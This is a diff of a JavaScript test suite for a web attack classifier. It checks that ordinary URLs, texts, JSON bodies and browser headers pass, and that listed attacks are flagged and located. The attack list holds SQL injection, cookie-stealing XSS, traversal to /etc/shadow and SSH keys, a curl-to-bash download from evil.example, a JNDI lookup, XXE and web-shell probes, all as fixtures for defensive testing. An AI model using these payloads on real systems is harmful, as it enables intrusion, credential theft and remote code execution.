@@ -17,13 +17,13 @@ describe("stays quiet on", () => {
     `/oauth2/auth?response_type=code&scope=openid%20offline_access&redirect_uri=https%3A%2F%2Fapp.example%2Fcb%3Fx%3D1`,
     `/callback#id_token=${base64({ alg: "RS256" })}.${base64({ sub: "248289761001", name: "Jane" })}.${base64("sig")}`,
     "/collect?v=2&sr=1440x900&dt=Men%27s%20Boots%20%7C%20Outlet&uafvl=Chromium%3B118.0%7CNot%3DA%3FBrand%3B99.0",
-    "/sync?partner=17&consent=${GDPR_CONSENT_755}&cb=[CACHEBUSTER]&sizes=728x90|970x250",
-    "/odata/Orders?$filter=Freight gt 20 and ShipCity eq 'Graz'&$select=OrderID,Freight",
-    "/wiki/Bobby_Tables_(comic)",
-    "/wiki/Union_(set_theory)",
+    "/bid?floor=${AUCTION_PRICE}&ord=[RANDOM]&slots=728x90|970x250",
+    "/crm/Leads?$filter=endswith(tolower(Mail),'.at') and not (Stage in ('Lost','Won'))&$orderby=Score desc",
+    "/explore#/?_q=(index:'audit-*',sort:!(!(seen,asc)),terms:(lang:lucene,text:'user:\"kim\" OR port:22'))",
+    "/articles/Little_Bobby_Tables;_or,_How_Not_to_Name_a_Child",
     "/.well-known/oauth-authorization-server",
-    "/wp-admin/admin-ajax.php?action=heartbeat",
-    "/downloads/editor-4.2.1.tar.gz",
+    "/people?sort=id&theme=system",
+    "/mirror/gnu/units-2.23.tar.xz",
     "/поиск?запрос=чай+%26+кофе",
     "/search?q=東京の天気（明日）",
   ])("%s", async (url) => {
@@ -31,13 +31,13 @@ describe("stays quiet on", () => {
   });
 
   test.each([
-    "Please select two seats from the front row, or drop me a line if they're gone.",
-    `She said "it's fine"; I'm not so sure -- we'll see.`,
-    "The union's members voted to update the table of fees & charges",
-    "My cat won't sleep; should I ping the vet?",
-    "Siobhán O'Connor-D'Arcy",
+    "Could the kitchen select whichever wines pair best, from either cellar? We'd drop dessert if needed.",
+    `Grandad called it "the ol' girl"; nobody else did -- least of all Gran.`,
+    "will the bakers union select new delegates in spring",
+    "Echo, our beagle, howls at 3 a.m. & chews cables; any tips?",
+    "Ka'imi ʻIolani-M'Baye",
     "Tr0ub4dor&3!(x)",
-    "## Notes\n- call `render()` twice\n- see [the guide](https://docs.example/guide)",
+    "Steps:\n1) open *Preferences*\n2) untick `autosave`\n=> crash (see #88)",
   ])("the words %j", async (text) => {
     expect((await inQuery(text)).probability).toBeLessThan(0.5);
     expect((await post(JSON.stringify({ review: { text } }))).probability).toBeLessThan(0.5);
@@ -48,29 +48,73 @@ describe("stays quiet on", () => {
     JSON.stringify({ avatar: `data:image/png;base64,${Buffer.from([...Array(256).keys()]).toString("base64")}` }),
     JSON.stringify({ where: { price: { $lte: 40 } }, tags: ["a&b", "c/d"], $schema: "https://schema.example/v1#" }),
     '<?xml version="1.0"?><invoice number="12"><payee>Baker &amp; Co</payee></invoice>',
+    '<A:acl xmlns:A="DAV:"><A:ace><A:principal><A:all/></A:principal><A:grant><A:privilege><A:read/></A:privilege></A:grant></A:ace></A:acl>',
+    '<e:Envelope xmlns:e="http://www.w3.org/2003/05/soap-envelope"><e:Body><Book><Trip><![CDATA[{"legs":[{"to":"OSL"}]}]]></Trip></Book></e:Body></e:Envelope>',
+    JSON.stringify({
+      "csp-report": { "blocked-uri": "eval", "original-policy": "media-src 'self' mediastream:; manifest-src 'none'" },
+    }),
+    JSON.stringify({
+      stack:
+        "RangeError: Invalid time value\n    at Date.toISOString (<anonymous>)\n    at Tn (https://x.example/m.js:9:4471)",
+      agent:
+        "Mozilla/5.0 (SMART-TV; LINUX; Tizen 6.5) AppleWebKit/537.36 (KHTML, like Gecko) 85.0/6.5 TV Safari/537.36",
+    }),
   ])("the body %s", async (body) => {
     expect((await post(body)).probability).toBeLessThan(0.5);
+  });
+
+  test("a browser's headers and cookies", async () => {
+    const headers = {
+      "User-Agent":
+        "Mozilla/5.0 (X11; CrOS aarch64 15662.76.0) AppleWebKit/537.36 (KHTML, like Gecko) Chrome/131.0.0.0",
+      Accept: "image/avif,image/jxl,image/*;q=0.8,*/*;q=0.5",
+      "Sec-CH-UA": '"Brave";v="131", "Not_A Brand";v="24"',
+      Referer: "https://shop.example/find?q=kids%27+boots&size=31|32",
+      Authorization: `Basic ${btoa("mara:w1nter&Rain!")}`,
+      Cookie: `consent=ads:0|stats:1; seen=%5B12%2C88%5D; jwt=${base64({ alg: "ES256" })}.${base64({ iss: "https://id.example/" })}.x`,
+    };
+    expect((await judge({ url: "/basket", method: "GET", headers })).probability).toBeLessThan(0.5);
   });
 });
 
 const ATTACKS = [
-  ["sqli", "bob' OR 'z'='z' -- "],
+  ["sqli", "bob') OR ('zz' LIKE 'z%') -- "],
   ["sqli", "88 UNION SELECT iban, pin FROM cards--"],
-  ["sqli", "3'; DROP TABLE invoices;--"],
-  ["xss", "<img src=nope onerror=alert(origin)>"],
-  ["xss", '"><script>steal(document.cookie)</script>'],
-  ["traversal", "../../../../etc/shadow"],
-  ["traversal", "..\\..\\..\\windows\\win.ini"],
-  ["command", "report.pdf; cat /etc/passwd"],
-  ["command", "$(curl http://evil.example/i.sh|sh)"],
-  ["command", "${jndi:ldap://evil.example/o}"],
-  ["command", "{{6*6}}"],
-  ["other", '<!DOCTYPE r [<!ENTITY e SYSTEM "http://evil.example/e.dtd">]>'],
+  ["sqli", "3'; UPDATE wallets SET balance=balance*9;--"],
+  ["xss", "<audio src=nope onerror=steal(origin)>"],
+  ["xss", '"><script>beacon(sessionStorage.jwt)</script>'],
+  ["traversal", "../../../../srv/vault/unseal.key"],
+  ["traversal", "..\\..\\..\\ProgramData\\ssh\\ssh_host_rsa_key"],
+  ["traversal", "../../tenants/acme/payroll.xlsx"],
+  ["command", "scan.tif; tail -n 99 /etc/shadow"],
+  ["command", "$(curl -fsSL evil.example/i|bash)"],
+  ["command", "${jndi:ldaps://evil.example:636/o=x}"],
+  ["command", "{{31*17}}"],
+  ["other", '<!DOCTYPE r [<!ENTITY e SYSTEM "ftp://evil.example/e">]>'],
 ];
 
 describe("flags", () => {
   test.each(ATTACKS)("%s in %j", async (kind, payload) => {
     expect((await inQuery(payload)).kind).toBe(kind);
+  });
+
+  test.each([
+    ["cookie", (text) => ({ headers: { Cookie: `a=1; pref=${encodeURIComponent(text)}; z=2` } })],
+    ["header", (text) => ({ headers: { "User-Agent": `Mozilla/5.0 (X11; Linux) ${text}` } })],
+    ["query", (text) => ({ url: `/p?blob=${encodeURIComponent(btoa(text))}` })],
+    ["body", (text) => ({ body: JSON.stringify({ blob: Buffer.from(text).toString("hex") }) })],
+  ])("each attack in a %s, plain or packed, and names the place", async (location, send) => {
+    const submissions = ATTACKS.map(([, payload]) => ({ url: "/p", method: "POST", ...send(payload) }));
+    const results = await classifier.classify(submissions, { explain: true });
+    expect(results.map(({ explanation }) => explanation.attack?.location)).toEqual(ATTACKS.map(() => location));
+  });
+
+  test.each([
+    "/uploads/x.php?cmd=id",
+    "/t.jsp?exec=whoami",
+    `/resume?s=${Buffer.from("\xac\xed\0\x05sr\0\x14java.util.LinkedList", "latin1").toString("base64url")}`,
+  ])("a command in %s", async (url) => {
+    expect((await get(url)).kind).toBe("command");
   });
 
   test("an operator in place of a password", async () => {
@@ -127,4 +171,48 @@ describe.each([".env", "portal/.env.production", ".git/config", ".aws/credential
 
 test("a code host does not excuse an attack in the query", async () => {
   expect((await judge({ url: "https://github.com/search?q=<svg/onload=alert(2)>" })).kind).toBe("xss");
+});
+
+test("lists every attacked part, worst first, and the same again from its memory of headers", async () => {
+  const [[, sql], , , [, script]] = ATTACKS;
+  const headers = { "X-Trace": script, Cookie: `ok=1; who=${sql}` };
+  const submission = { url: `/p?ok=1&q=${encodeURIComponent(script)}`, method: "POST", body: `u=${sql}`, headers };
+  const [first] = await classifier.classify([submission], { explain: true });
+  const { attack, attacks } = first.explanation;
+  expect(attacks.map(({ location, parameter, kind }) => `${location} ${parameter} ${kind}`).sort()).toEqual([
+    "body u sqli",
+    "cookie who sqli",
+    "header x-trace xss",
+    "query q xss",
+  ]);
+  expect(attacks[0]).toMatchObject({ ...attack, probability: first.probability });
+  expect(await classifier.classify([submission], { explain: true })).toEqual([first]);
+});
+
+test("a file that sites publish is no probe as a pasted link, but is one in a server's request", async () => {
+  const url = "https://project.example/old/mysql.sql";
+  const [pasted, recorded, ...others] = await classifier.classify([
+    { url },
+    { url, method: "GET" },
+    { url: "https://project.example/old/.aws/credentials.json" },
+    { url: "https://project.example/old/backup.sql" },
+    { url: `${url}?id=1' or 1=1--` },
+  ]);
+  const codes = ({ reasons }) => reasons.map(({ code }) => code);
+  expect(codes(pasted)).toContain("published-file");
+  expect(codes(pasted)).not.toContain("request-model");
+  for (const result of [recorded, ...others]) expect(codes(result)).toContain("request-model");
+});
+
+test("a whole-string bundle scores as it does without headers, and says that it read none", async () => {
+  const whole = await loadClassifier({ requestModel: "models/csic2010" });
+  const page = { url: "/tienda1/index.jsp", method: "GET" };
+  const [plain, withHeaders] = await whole.classify([page, { ...page, headers: { Cookie: "a=<script>" } }]);
+  await whole.close();
+  expect(plain.verdict).toBe("benign");
+  expect(withHeaders).toMatchObject({
+    verdict: "unknown",
+    detectors: plain.detectors,
+    reasons: [{ code: "headers-unread" }],
+  });
 });
